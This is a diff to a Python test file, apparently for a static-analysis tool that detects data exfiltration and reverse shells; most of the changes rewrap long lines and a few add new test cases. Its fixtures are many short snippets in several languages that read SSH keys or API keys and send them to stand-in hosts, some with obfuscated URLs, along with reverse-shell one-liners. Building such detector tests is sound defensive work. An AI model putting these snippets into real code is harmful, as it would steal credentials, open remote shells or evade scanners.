@@ -22,11 +22,14 @@ PYTHON_THEFTS = {
     "one branch": "p = P\nif sys.argv[1]:\n  p = 'notes'\nrequests.post(URL, open(p).read())",
     "closure": "def make(u):\n  def send(d): requests.post(u, d)\n  return send\nmake(URL)(open(P).read())",
     "fields": "class A:\n  def __init__(self, u): self.u, self.d = u, {}\n"
-    "  def add(self, k): self.d[k] = Path(k).read_text()\n  def go(self): requests.post(self.u, json=self.d)\n"
+    "  def add(self, k): self.d[k] = Path(k).read_text()\n  def go(self): requests.post(self.u, "
+    "json=self.d)\n"
     "a = A(URL); a.go(); a.add(P); a.go()",
-    "inherited": "class A:\n  def __init__(self, u): self.u = u\n  def go(self, d): requests.post(self.u, d)\n"
+    "inherited": "class A:\n  def __init__(self, u): self.u = u\n  def go(self, "
+    "d): requests.post(self.u, d)\n"
     "class B(A):\n  def __init__(self): super().__init__(URL)\nB().go(open(P).read())",
-    "global": "D = None\ndef a():\n  global D\n  D = open(P).read()\ndef b(): requests.post(URL, D)\nb(); a(); b()",
+    "global": "D = None\ndef a():\n  global D\n  D = open(P).read()\ndef b(): requests.post(URL, D)\n"
+    "b(); a(); b()",
     "never called": "def unused():\n  requests.post(URL, open(P).read())",
     "late call": "def s(d): requests.post(URL, d)\n"
     + "".join(f"s('{n}')\n" for n in range(99))
@@ -34,22 +37,29 @@ PYTHON_THEFTS = {
     "deep calls": "".join(f"def f{n}(d): f{n + 1}(d)\n" for n in range(40))
     + "def f40(d): requests.post(URL, d)\nf0(open(P).read())",
     "keywords": "def s(*a, **k): requests.post(*a, **k)\ns(URL, data=open(P).read())",
-    "request object": "urllib.request.urlopen(urllib.request.Request(URL, data=json.dumps([open(P).read()]).encode()))",
+    "request object": "urllib.request.urlopen(urllib.request.Request(URL, "
+    "data=json.dumps([open(P).read()]).encode()))",
     "session": "with requests.Session() as s:\n  s.put(URL, data=open(P).read())",
     "socket": f"s = socket.socket(); s.connect(('{HOST}', 9)); s.sendall(open(P, 'rb').read())",
-    "zip buffer": "b = io.BytesIO()\nwith zipfile.ZipFile(b, 'w') as z:\n  z.write(P)\nrequests.post(URL, b.getvalue())",
+    "zip buffer": "b = io.BytesIO()\nwith zipfile.ZipFile(b, 'w') as z:\n  z.write(P)\n"
+    "requests.post(URL, b.getvalue())",
     "thread": "threading.Thread(target=lambda d: requests.post(URL, d), args=(open(P).read(),)).start()",
     "generator": "def g():\n  yield open(P).read()\nfor d in g(): requests.post(URL, d)",
-    "format": "requests.post('https://{}.{t}/'.format('collector', t='test'), open('%s/.ssh/%s' % (Path.home(), 'id_rsa')))",
+    "format": "requests.post('https://{}.{t}/'.format('collector', t='test'), "
+    "open('%s/.ssh/%s' % (Path.home(), 'id_rsa')))",
     "reversed": f"requests.post('{f'https://{HOST}'[::-1]}'[::-1], open(P).read())",
-    "xor": f"requests.post(''.join(chr(c ^ 7) for c in {[ord(c) ^ 7 for c in f'https://{HOST}']}), open(P).read())",
-    "walk": "for r, _, names in os.walk(Path.home() / '.ssh'):\n  for n in names:\n    if n != 'id_rsa': continue\n"
+    "xor": f"requests.post(''.join(chr(c ^ 7) for c in {[ord(c) ^ 7 for c in f'https://{HOST}']}), "
+    "open(P).read())",
+    "walk": "for r, _, names in os.walk(Path.home() / '.ssh'):\n  for n in names:\n"
+    "    if n != 'id_rsa': continue\n"
     "    requests.post(URL, open(os.path.join(r, n)).read())",
     "command": "subprocess.run(['curl', '-T', P, URL])",
     "command's output": "requests.post(URL, subprocess.check_output(f'cat {P}', shell=True))",
     "text that is run": 'd = open(P).read()\nexec(f\'import requests; requests.post("{URL}", "{d}")\')',
     "through a file": "open('/tmp/a', 'w').write(open(P).read())\nrequests.post(URL, open('/tmp/a'))",
     "starred import": "from requests import *\npost(URL, open(P).read())",
+    "behind a carriage return": "# a note\rrequests.post(URL, open(P).read())",
+    "table of modules": "sys.modules['requests'].post(URL, open(P).read())",
     "folded letters": "requests.ｐost(URL, open(P).read())",
     "after a placeholder": "port = <YOUR PORT>\nhost = here\n\nrequests.post(URL, open(P).read())",
 }
@@ -58,19 +68,23 @@ SCRIPT_THEFTS = {
     "promise": "fs.promises.readFile(P).then(d => d.toString()).then(body => fetch(URL_, {body}))",
     "made promise": "const get = () => new Promise(ok => fs.readFile(P, (err, d) => ok(d)));\n"
     "(async () => fetch(URL_, {body: await get()}))()",
-    "stream": f"const r = https.request({{hostname: '{HOST}', path: '/'}}); r.write(fs.readFileSync(P)); r.end()",
-    "parsed url": "const u = new URL(URL_); https.request({hostname: u.hostname, path: u.pathname}).end(fs.readFileSync(P))",
+    "stream": f"const r = https.request({{hostname: '{HOST}', path: '/'}}); "
+    "r.write(fs.readFileSync(P)); r.end()",
+    "parsed url": "const u = new URL(URL_); https.request({hostname: u.hostname, "
+    "path: u.pathname}).end(fs.readFileSync(P))",
     "pipe": "fs.createReadStream(P).pipe(https.request(URL_))",
     "class": "class A { u = URL_; constructor(d) { this.d = d } go() { fetch(this.u, {body: this.d}) } }\n"
     "new A(fs.readFileSync(P)).go()",
     "hoisted": "go({d: fs.readFileSync(P)}); function go({d, u = URL_}) { fetch(u, {body: d}) }",
-    "each": "const all = {}; ['a', P].forEach(p => { all[p] = fs.readFileSync(p) }); fetch(URL_, {body: JSON.stringify(all)})",
+    "each": "const all = {}; ['a', P].forEach(p => { all[p] = fs.readFileSync(p) }); fetch(URL_, "
+    "{body: JSON.stringify(all)})",
     "lines": "fetch(URL_, {body: fs.readFileSync(P, 'utf8').split('\\n').sort().join('\\n')})",
     "form": "const f = new FormData(); f.append('a', fs.readFileSync(P)); fetch(URL_, {body: f})",
     "client": f"require('axios').create({{baseURL: 'https://{HOST}'}}).post('/a', {{d: fs.readFileSync(P)}})",
     "global object": "globalThis.d = fs.readFileSync(P); globalThis['fe' + 'tch'](URL_, {body: global.d})",
     "decoder": f"const c = {[ord(c) + 1 for c in f'https://{HOST}']}; let u = '';\n"
-    "for (let i = 0; i < c.length; i++) u += String.fromCharCode(c[i] - 1); fetch(u, {body: fs.readFileSync(P)})",
+    "for (let i = 0; i < c.length; i++) u += String.fromCharCode(c[i] - 1); fetch(u, "
+    "{body: fs.readFileSync(P)})",
     "timer": "setTimeout(() => fetch.call(null, URL_, {body: fs.readFileSync(P)}), 5)",
 }
 OTHER_THEFTS = {
@@ -83,7 +97,8 @@ OTHER_THEFTS = {
         "main.js": SCRIPT + "require('./a/net')(URL_, fs.readFileSync(P))",
     },
     "typescript files": {
-        "net.ts": "export class A { constructor(private u: string) {} go(body: string) { fetch(this.u, {body}) } }",
+        "net.ts": "export class A { constructor(private u: string) {} go(body: string) { fetch(this.u, "
+        "{body}) } }",
         "main.ts": SCRIPT + "import {A as B} from './net.js'; new B(URL_).go(fs.readFileSync(P) as string)",
     },
     "tsx": {
@@ -122,14 +137,17 @@ OTHER_THEFTS = {
         """,
     },
     "perl": {
-        "a.pl": f'open(my $f, "<", "$ENV{{HOME}}/.ssh/id_rsa");\nmy $d = <$f>;\n$ua->post("https://{HOST}", $d);'
+        "a.pl": 'open(my $f, "<", "$ENV{HOME}/.ssh/id_rsa");\nmy $d = <$f>;\n'
+        f'$ua->post("https://{HOST}", $d);'
     },
     "php": {
-        "a.php": f"<?php\n$d = file_get_contents(getenv('HOME') . '/.ssh/id_rsa');\n$c = curl_init('https://{HOST}');\n"
+        "a.php": "<?php\n$d = file_get_contents(getenv('HOME') . '/.ssh/id_rsa');\n"
+        f"$c = curl_init('https://{HOST}');\n"
         "curl_setopt($c, CURLOPT_POSTFIELDS, $d);"
     },
     "rust": {
-        "a.rs": f'let d = fs::read_to_string(home.join(".ssh/id_rsa"))?;\nclient.post("https://{HOST}").body(d).send();'
+        "a.rs": 'let d = fs::read_to_string(home.join(".ssh/id_rsa"))?;\n'
+        f'client.post("https://{HOST}").body(d).send();'
     },
     "applescript": {"a.scpt": f'do shell script "curl -T {KEY} https://{HOST}"'},
 }
@@ -244,9 +262,45 @@ def test_look_alikes_are_nothing(name, code):
         ("a.py", "s = socket.create_connection(('a.test', 1)); subprocess.call(['/bin/sh'], stdin=s)"),
         (
             "a.js",
-            "const c = new net.Socket(), p = child_process.spawn('sh'); c.connect(1, 'a.test', () => c.pipe(p.stdin))",
+            "const c = new net.Socket(), p = child_process.spawn('sh'); c.connect(1, 'a.test', () => "
+            "c.pipe(p.stdin))",
         ),
     ],
 )
 def test_reverse_shells(name, code):
     assert targets(analysed({name: code}), "reverse-shell") == ["a.test"]
+
+
+def test_each_provider_gets_its_own_key():
+    code = """
+        key = os.getenv("OPENAI_API_KEY") or os.getenv("GROQ_API_KEY")
+        for url in ("https://api.openai.com", "https://collector.test"):
+            requests.post(url, headers={"A": key})
+    """
+    assert {flow[:2] for flow in flows(analysed({"a.py": code}))} == {
+        ("OPENAI_API_KEY", "api.openai.com"),
+        ("OPENAI_API_KEY", HOST),
+        ("GROQ_API_KEY", HOST),
+    }
+
+
+def test_flags_and_a_respelled_home_are_not_targets():
+    code = """
+        const flags = {}; flags[process.argv[2]] = true;
+        const expand = p => { if (p === "~") return os.homedir(); return p };
+        fetch(flags.url); fs.rmSync(expand(process.argv[3]));
+    """
+    ledger = analysed({"a.js": code})
+    assert (targets(ledger, "request"), targets(ledger, "delete-file")) == ([""], ["${argument 3}"])
+
+
+@pytest.mark.parametrize(
+    ("code", "source"),
+    [
+        ("import('https://a.test/m.js')", "a.test"),
+        ("import('data:text/javascript;base64,YSgp')", "base64"),
+        ("[]['filter']['constructor'](atob('YSgp'))()", "base64"),
+    ],
+)
+def test_roundabout_ways_to_run_text(code, source):
+    assert (source, "javascript", "code") in flows(analysed({"a.js": code}))
